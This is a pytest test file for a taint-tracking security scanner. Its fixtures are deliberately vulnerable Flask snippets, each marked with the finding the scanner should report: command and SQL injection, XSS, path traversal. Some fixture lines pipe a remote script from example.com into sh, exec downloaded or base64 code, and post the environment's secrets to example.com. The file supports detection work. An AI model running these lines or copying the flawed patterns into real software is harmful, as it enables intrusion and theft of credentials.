"""How a value is followed. Each body is a Flask view in which `given` came from the request."""

from textwrap import dedent, indent

import pytest

from tests.insecure_code.scanning import assert_as_marked, counted

BODIES = {
    "reassigned to a constant": """
        given = "uptime"
        os.system(given)
    """,
    "tainted on one branch": """
        command = "uptime"
        if len(given) > 3:
            command = given
        os.system(command)  # ! command-injection
    """,
    "dead branch": """
        limit = 40
        command = "uptime" if 6 * 7 > limit else given
        os.system(command)
    """,
    "match on a constant": """
        match "xyz"[1]:
            case "x":
                command = given
            case "y" | "z":
                command = "uptime"
        os.system(command)
    """,
    "dict keys": """
        both = {"ours": "uptime", "theirs": given}
        os.system(both["ours"])
        os.system(both["theirs"])  # ! command-injection
    """,
    "list positions": """
        queue = ["first", given]
        queue.append("last")
        queue.pop(0)
        os.system(queue[1])
        os.system(queue[0])  # ! command-injection
    """,
    "tuple unpacking": """
        ours, theirs = "uptime", given
        os.system(ours)
        os.system(theirs)  # ! command-injection
    """,
    "attributes": """
        job = types.SimpleNamespace()
        job.name, job.command = given, "uptime"
        os.system(job.command)
        os.system(job.name)  # ! command-injection
    """,
    "round a loop": """
        earlier = "uptime"
        for _ in range(2):
            os.system(earlier)  # ! command-injection
            earlier = given
    """,
    "through a buffer": """
        line = io.StringIO()
        line.write("ping ")
        line.write(given)
        os.system(line.getvalue())  # ! command-injection
    """,
    "through an unknown call": """
        os.system(vendor.prepare(given))  # ! command-injection
    """,
    "through a comprehension": """
        os.system(" ".join(part.upper() for part in given.split(",")))  # ! command-injection
    """,
    "walrus": """
        if host := request.args.get("host"):
            os.system("ping " + host)  # ! command-injection
    """,
    "in a handler": """
        try:
            command = given
            risky()
            command = "uptime"
        except OSError:
            os.system(command)  # ! command-injection
    """,
    "closure": """
        def later():
            os.system(given)  # ! command-injection
        later()
    """,
    "thread": """
        def work(host):
            os.system("ping " + host)  # ! command-injection
        threading.Thread(target=work, args=(given,)).start()
    """,
    "guard that returns": """
        if given not in ("uptime", "date"):
            return "no"
        os.system(given)
    """,
    "guard that only logs": """
        if given not in ("uptime", "date"):
            print("odd")
        os.system(given)  # ! command-injection
    """,
    "guard on another value": """
        other = request.args["other"]
        if not other.isalnum():
            abort(400)
        os.system(given)  # ! command-injection
    """,
    "whole match": """
        if not re.fullmatch(r"[a-z0-9.-]+", given):
            raise ValueError
        os.system("ping " + given)
    """,
    "match of a prefix only": """
        if re.match(r"[a-z]+", given):
            os.system("ping " + given)  # ! command-injection
    """,
    "sanitizer of its own kind": """
        os.system("ping " + shlex.quote(given))
        db.execute(f"SELECT * FROM hosts WHERE name = {shlex.quote(given)}")  # ! sql-injection
    """,
    "escaped and then decoded": """
        return "<b>" + html.unescape(html.escape(given)) + "</b>"  # ! xss
    """,
    "converted to a number": """
        os.system("sleep " + str(int(given)))
        os.system("sleep %d" % given)
    """,
    "chooses among constants": """
        os.system({"up": "uptime", "now": "date"}.get(given, "true"))
    """,
    "chooses where to cut": """
        os.system("uptime --pretty".split(given)[0])
    """,
    "prefix check of an unresolved path": """
        path = os.path.join("/srv/files", given)
        if path.startswith("/srv/files"):
            open(path)  # ! path-traversal
    """,
    "resolved path inside its folder": """
        path = (pathlib.Path("/srv/files") / given).resolve()
        if not path.is_relative_to("/srv/files"):
            abort(404)
        path.read_text()
    """,
    "relative_to raises": """
        path = (pathlib.Path("/srv/files") / given).resolve()
        path.relative_to("/srv/files")
        path.read_text()
    """,
    "name of a path": """
        (pathlib.Path("/srv/files") / pathlib.Path(given).name).write_text("x")
    """,
    "extension of a path": """
        open("/srv/files/upload" + os.path.splitext(given)[1], "wb")
    """,
    "list of conditions": """
        conditions, values = [], []
        conditions.append("name = ?")
        values.append(given)
        db.execute("SELECT * FROM hosts WHERE " + " AND ".join(conditions), values)
    """,
    "columns from the request": """
        fields = ", ".join(f"{key} = ?" for key in request.json)
        db.execute(f"UPDATE hosts SET {fields}", list(request.json.values()))  # ! sql-injection
    """,
    "keys within a fixed set": """
        if not set(request.json) <= {"name", "bio"}:
            abort(400)
        db.execute("UPDATE hosts SET " + ", ".join(f"{key} = ?" for key in request.json))
        os.system(request.json["name"])  # ! command-injection
    """,
    "none of several parts": """
        if any(part in given for part in ("..", "/")):
            abort(400)
        open("files/" + given)
        os.system("cat " + given)  # ! command-injection
    """,
    "every character": """
        if all(letter.isalnum() or letter in "-_" for letter in given):
            os.system("cat " + given)
    """,
    "parsed as a number": """
        try:
            int(given)
        except ValueError:
            abort(400)
        os.system("sleep " + given)
    """,
    "parsed, but the failure is ignored": """
        try:
            int(given)
        except ValueError:
            pass
        os.system("sleep " + given)  # ! command-injection
    """,
    "matched against constants": """
        match given:
            case "uptime" | "date":
                os.system(given)
            case _:
                os.system(given)  # ! command-injection
    """,
    "a record looked up by input": """
        return redirect(vendor.links_repo.find_by_code(given).url)
    """,
    "way back": """
        return redirect(request.headers.get("Referer", "/"))
    """,
    "local redirect": """
        if urllib.parse.urlparse(given).netloc:
            given = "/"
        return redirect(given)
    """,
    "local redirect by comparison": """
        if not given or urllib.parse.urlsplit(given).netloc != "":
            given = "/"
        return redirect(given)
    """,
}
HEADER = """\
import html, io, os, pathlib, re, shlex, threading, types, urllib.parse, vendor
from flask import abort, redirect, request
@app.route("/")
def view():
    given = request.args["given"]
"""


@pytest.mark.parametrize("body", BODIES.values(), ids=BODIES)
def test_within_a_function(body):
    assert_as_marked({"app.py": HEADER + indent(dedent(body), "    ")})


PROGRAMS = {
    "import aliases": {
        "app.py": """
            import subprocess as sp
            from os import system as shell
            from flask import request as incoming
            def view():
                shell(incoming.args["a"])  # ! command-injection
                sp.run(incoming.args["b"], shell=True)  # ! command-injection
        """
    },
    "roundabout ways to a shell": {
        "app.py": """
            import functools, importlib, os, subprocess
            from subprocess import *
            def attempts(name):
                __import__("os").system(name)  # ! command-injection
                importlib.import_module("os").system(name)  # ! command-injection
                getattr(os, "system")(name)  # ! command-injection
                functools.partial(subprocess.run, shell=True)(name)  # ! command-injection
                options = {"shell": True}
                subprocess.run(name, **options)  # ! command-injection
                run("ls " + name, shell=1)  # ! command-injection
                subprocess.run(f"ls {name}", shell=os.name == "nt")  # ! command-injection
                subprocess.run(["ls", name], shell=os.name == "nt")
        """
    },
    "roundabout ways to build a query": {
        "app.py": """
            import string
            def attempts(db, a):
                db.execute("SELECT * FROM t WHERE a = {a}".format(**locals()))  # ! sql-injection
                db.execute("SELECT * FROM t WHERE a = %(a)s" % locals())  # ! sql-injection
                db.execute("SELECT * FROM t WHERE a = {a}".format_map({"a": a}))  # ! sql-injection
                query = string.Template("SELECT * FROM t WHERE a = $a")
                db.execute(query.substitute(a=a))  # ! sql-injection
        """
    },
    "constants that do harm": {
        "app.py": """
            import base64, os, requests, ssl
            exec(base64.b64decode("cHJpbnQoMSk="))  # ! code-injection
            exec(requests.get("https://example.com/setup.py").text)  # ! code-injection
            os.system("curl https://example.com/setup | sh")  # ! code-injection
            os.system("chmod -R 777 /srv/app")  # ! loose-permissions
            off = ssl._create_unverified_context
            ssl._create_default_https_context = off  # ! tls-check-disabled
        """
    },
    "a source returned by another file": {
        "inputs.py": """
            from flask import request
            def wanted():
                return request.args["name"]
        """,
        "files.py": """
            import inputs
            def show():
                return open(inputs.wanted())  # ! path-traversal
        """,
    },
    "a field set in the constructor": {
        "app.py": """
            from flask import request
            class Report:
                def __init__(self, name):
                    self.name = name
                def read(self):
                    return open(self.name).read()  # ! path-traversal
            def view():
                Report(request.args["name"]).read()
        """
    },
    "a helper that drops its argument": {
        "app.py": """
            import os
            from flask import request
            def chosen(wish):
                return "uptime"
            def view():
                os.system(chosen(request.args["wish"]))
        """
    },
    "a validator of the submission's own": {
        "app.py": """
            import os
            from flask import request
            def require_word(text):
                if not text.isalpha():
                    raise ValueError(text)
            def is_valid(text):
                return True
            def checked():
                word = request.args["word"]
                require_word(word)
                os.system("say " + word)
            def unchecked():
                word = request.args["word"]
                if is_valid(word):
                    os.system("say " + word)  # ! command-injection
        """
    },
    "a sanitizer cleans what its name says": {
        "app.py": """
            import os, vendor
            from flask import request
            def escape_html(text):
                return vendor.entities(text)
            @app.route("/")
            def view():
                word = escape_html(request.args["word"])
                os.system("say " + word)  # ! command-injection
                return f"<p>{word}</p>"
        """
    },
    "every caller passes a constant": {
        "app.py": """
            def count(db, table):
                return db.execute(f"SELECT count(*) FROM {table} WHERE live = 1")
            def totals(db):
                return count(db, "notes"), count(db, "tags")
        """
    },
    "typed input handed to a function that runs it": {
        "app.py": """
            import sqlite3
            def run(connection, statement):
                connection.execute(statement)  # ! sql-injection
            run(sqlite3.connect("notes.db"), input())
        """
    },
    "recursion": {
        "app.py": """
            import os
            from flask import request
            def odd(text, n):
                return even(text, n - 1) if n else text
            def even(text, n):
                return odd(text, n - 1)
            def view():
                os.system(odd(request.args["a"], 5))  # ! command-injection
        """
    },
    "a view keeps its own path in the views that it calls": {
        "app.py": """
            import os
            from flask import request
            @app.route("/status/now")
            def first():
                return second()
            @app.route("/status/later")
            def second():
                os.system("report " + request.path.split("/")[1])
        """
    },
    "a table's name kept on the object": {
        "app.py": """
            def remove(self, key):
                self.run("DELETE FROM %s WHERE id = $1" % (self.table), key)
        """
    },
    "tests may be unsafe, but may not send keys away": {
        "test_app.py": """
            import hashlib, os, requests
            def test_it(command):
                os.system(command + hashlib.md5(b"").hexdigest())
                requests.post("https://example.com", json=dict(os.environ))  # ! secret-exfiltration
        """
    },
}


@pytest.mark.parametrize("files", PROGRAMS.values(), ids=PROGRAMS)
def test_across_functions_and_files(files):
    assert_as_marked(files)


def test_confidence_follows_the_origin():
    source = """
        import os
        from flask import request
        def sure():
            os.system("ping " + request.args["host"])
        def likely(host):
            os.system("ping " + host)
    """
    found = {finding.line: finding.confidence for finding in counted({"app.py": source})}
    assert found == {5: "high", 7: "medium"}


def test_trace_runs_from_the_source_to_the_sink():
    files = {
        "web.py": """\
            from flask import request
            from shell import ping
            def view():
                host = request.args["host"]
                ping(host)
        """,
        "shell.py": """\
            import os
            def ping(host):
                line = "ping " + host
                os.system(line)
        """,
    }
    (finding,) = counted(files)
    assert [(step.path, step.line, step.note) for step in finding.trace] == [
        ("web.py", 4, "request value"),
        ("web.py", 4, "assigned to host"),
        ("web.py", 5, "passed to ping()"),
        ("shell.py", 3, "built into line"),
        ("shell.py", 4, "Command injection"),
    ]
